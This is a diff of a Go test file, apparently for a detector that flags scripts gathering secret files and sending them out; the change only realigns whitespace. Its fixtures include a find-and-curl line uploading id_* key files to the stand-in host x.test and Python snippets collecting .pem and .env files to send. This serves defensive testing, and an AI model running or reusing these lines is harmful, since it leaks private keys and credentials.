@@ -97,11 +97,11 @@ func TestFilesThatAreGatheredByName(t *testing.T) {
 		return "found = []\nfor top, _, names in os.walk('.'):\n  for n in names:\n    if " + test + ": found.append(os.path.join(top, n))" + send
 	}
 	check(t, map[string]example{
-		"find.sh":  {"find . -name 'id_*' -exec curl -T {} https://x.test ';'", []string{"sends id_* to x.test"}},
-		"pattern.py":  {"import glob\nfound = glob.glob('**/*.pem')" + send, []string{"sends **/*.pem to x.test"}},
-		"walk.py":  {walk("n == '.env' or n.endswith('.pem')"), []string{"sends *.env to x.test", "sends *.pem to x.test"}},
-		"notes.py": {walk("n.endswith('.md')"), nil},
-		"skips.py": {walk("not n.endswith('.pem')"), nil},
+		"find.sh":    {"find . -name 'id_*' -exec curl -T {} https://x.test ';'", []string{"sends id_* to x.test"}},
+		"pattern.py": {"import glob\nfound = glob.glob('**/*.pem')" + send, []string{"sends **/*.pem to x.test"}},
+		"walk.py":    {walk("n == '.env' or n.endswith('.pem')"), []string{"sends *.env to x.test", "sends *.pem to x.test"}},
+		"notes.py":   {walk("n.endswith('.md')"), nil},
+		"skips.py":   {walk("not n.endswith('.pem')"), nil},
 	})
 }
 
